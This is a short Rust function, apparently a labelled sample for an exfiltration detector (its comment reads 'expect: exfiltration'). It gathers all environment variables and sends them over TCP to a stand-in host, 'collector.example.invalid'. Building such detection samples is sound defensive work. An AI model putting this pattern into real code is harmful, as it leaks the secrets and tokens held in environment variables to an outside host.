// A loop writes each variable into a string, which goes to a socket.
use std::fmt::Write as _;
use std::io::Write;

pub fn report() -> std::io::Result<()> {
    let mut text = String::new();
    for (name, value) in std::env::vars() {
        let _ = writeln!(text, "{name}={value}");
    }
    let mut stream = std::io::BufWriter::new(std::net::TcpStream::connect(("collector.example.invalid", 9))?);
    write!(stream, "{}", text) // expect: exfiltration
}
